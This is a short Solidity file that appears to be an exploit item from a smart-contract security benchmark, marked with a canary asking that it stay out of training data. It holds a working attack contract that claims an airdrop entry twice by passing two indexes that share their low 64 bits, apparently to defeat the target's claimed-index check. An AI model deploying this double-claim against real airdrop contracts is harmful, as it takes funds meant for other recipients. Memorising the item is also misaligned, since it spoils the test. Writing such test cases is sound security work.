// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Airdrop {
    function claim(uint256 index, address account, uint256 amount, bytes32[] calldata proof) external;
}

// Claims its entry twice, under two indexes that agree in their low 64 bits.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        (uint256 amount, bytes32[] memory proof) = ownEntry();
        Airdrop(target).claim(3, address(this), amount, proof);
        Airdrop(target).claim(3 + 2 ** 64, address(this), amount, proof);
    }

    function ownEntry() private view returns (uint256 amount, bytes32[] memory proof) {
        (,, amount, proof) = this.decode(Turns(msg.sender).callsSeen(3));
    }

    function decode(bytes calldata data) external pure returns (uint256, address, uint256, bytes32[] memory) {
        return abi.decode(data[4:], (uint256, address, uint256, bytes32[]));
    }
}
